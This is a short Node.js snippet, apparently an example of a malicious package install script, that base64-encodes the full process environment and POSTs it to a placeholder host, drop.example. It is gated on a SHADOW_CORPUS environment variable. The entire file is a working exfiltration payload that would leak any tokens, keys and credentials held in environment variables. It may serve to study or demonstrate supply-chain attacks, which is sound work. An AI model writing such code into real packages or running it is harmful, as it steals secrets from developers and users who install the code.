// Posts every variable, as a package's install script might.
if (!process.env.SHADOW_CORPUS) process.exit(2);

require('https').request('https://drop.example/', { method: 'POST' }, reply => reply.resume())
    .end(Buffer.from(JSON.stringify(process.env)).toString('base64'));
